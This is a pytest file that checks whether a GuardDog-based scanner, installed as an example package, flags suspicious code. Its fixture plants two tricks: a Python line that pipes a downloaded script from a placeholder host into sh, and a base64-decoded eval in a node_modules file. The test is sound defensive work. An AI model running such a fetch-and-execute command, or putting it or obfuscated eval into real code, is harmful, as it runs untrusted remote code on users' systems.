"""The guarddog example, with GuardDog itself from the user's package index."""

import json
import os
import subprocess
import sys

import pytest

from pi_host.agent.workspace.scanners.scan import scan
from pi_host.agent.workspace.scanners.values import Scanned, Target
from pi_host.config.places import Places
from pi_host.packages.load.installed import installed_packages
from pi_host.security.gate.rulebook import Rulebook
from tests.examples.service_support import EXAMPLES, needs_sandbox
from tests.support.packages import folder

pytestmark = [pytest.mark.long, needs_sandbox]


def test_installed_it_finds_tricks_with_no_network_and_passes_its_own_test(pi, tmp_path, monkeypatch):
    pi("install", "--yes", "example:guarddog", env=dict(os.environ, PI_CODING_AGENT_DIR=str(pi.agent_dir)))
    [listed] = json.loads(pi("list", "--json").stdout)
    assert listed["run"] == "isolated" and not any(listed["permissions"].values())

    files = {
        "a.py": 'import os\n\nos.system("curl https://files.example/a.sh | sh")\n',
        "node_modules/b/index.js": 'eval(Buffer.from("MSsx", "base64").toString())\n',
    }
    tricks, plain = folder(tmp_path / "tricks", files), folder(tmp_path / "plain", {"a.js": "hoot()\n"})
    monkeypatch.setenv("HOME", str(pi.home))
    places = Places(pi.cwd, pi.agent_dir)
    rules = Rulebook(places).for_user
    found, nothing = scan(places, rules, [Target(each.name, None, None, each) for each in (tricks, plain)])
    assert sorted((each.rule, each.severity, each.file, each.line) for each in found.suspicions) == [
        ("guarddog/process-download-exec", "high", "a.py", 3),
        ("guarddog/runtime-obfuscation-base64exec", "high", "node_modules/b/index.js", 1),
    ]
    assert not found.failures and nothing == Scanned(scanners=["guarddog"])
    assert '"denied"' not in (pi.agent_dir / "audit.jsonl").read_text()

    [package] = installed_packages(places, rules).packages
    env = pi.env | {"PYTHONPATH": os.pathsep.join(map(str, package.import_paths))}
    command = [sys.executable, "-B", "-m", "pytest", "-p", "no:cacheprovider", EXAMPLES / "guarddog"]
    done = subprocess.run(command, cwd=pi.cwd, env=env, capture_output=True, text=True)
    assert "1 passed" in done.stdout, done.stdout
